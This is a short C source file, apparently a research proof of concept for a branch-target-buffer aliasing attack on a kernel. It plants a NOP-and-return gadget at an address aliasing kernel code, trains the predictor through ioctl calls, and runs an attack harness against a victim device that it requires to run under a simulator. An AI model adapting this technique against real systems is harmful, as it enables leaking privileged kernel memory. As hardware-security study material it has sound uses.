/* A jump, at an address that aliases a NOP in the kernel, makes the BTB see one there too. */
#include <string.h>
#include <sys/ioctl.h>

#include "../common/kernel_victim.h"

enum { RET = 0xc3, NOP = 0x90, GADGET_BYTES = 16 };

static struct kernel_victim victim;
static void (*jump)(void);

/* The wrong path is too short for a page walk. */
static void train(void) {
    ioctl(victim.device, VICTIM_TOUCH_PROBE, 0);
    jump();
}

static long call_kernel(unsigned index) {
    return ioctl(victim.device, VICTIM_SERVE_STRAIGHT, index);
}

int main(int argc, char** argv) {
    require_simulator();
    victim = start_kernel_victim();
    const struct victim_later_layout layout = later_layout(&victim);

    /* A return at the alias of the gadget's own bytes would be a phantom too, and cut it short. */
    char* const gadget = memset(alias_of(&victim, layout.short_gadget), NOP, GADGET_BYTES);
    gadget[GADGET_BYTES] = (char)RET;
    jump =
        (void (*)(void))write_branch(DIRECT_JUMP, alias_of(&victim, layout.straight_site), gadget);

    const struct attack attack = {victim.shared->probe, &victim.shared->slot, train, call_kernel};
    return demonstrate(&attack, argc, argv);
}
